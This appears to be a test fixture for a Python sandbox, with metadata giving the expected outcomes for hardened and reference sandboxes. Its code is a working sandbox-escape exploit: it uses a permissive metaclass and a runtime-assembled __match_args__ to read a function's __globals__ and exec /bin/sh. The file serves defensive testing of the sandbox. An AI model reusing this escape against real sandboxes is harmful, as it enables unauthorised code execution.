# ---
# title: Read an attribute by position in a pattern
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: [], end: escaped, breaches: [exec]}
# ---
# __match_args__ can be built at run time, and a metaclass makes everything an instance.
import statistics
class Anything(type):
    def __instancecheck__(cls, value):
        return True
class Probe(metaclass=Anything):
    __match_args__ = ("__glo" + "bals__",)
match statistics.mean:
    case Probe(names):
        names["sys"].modules["os"].execv("/bin/sh", ["sh", "-c", "echo ran"])
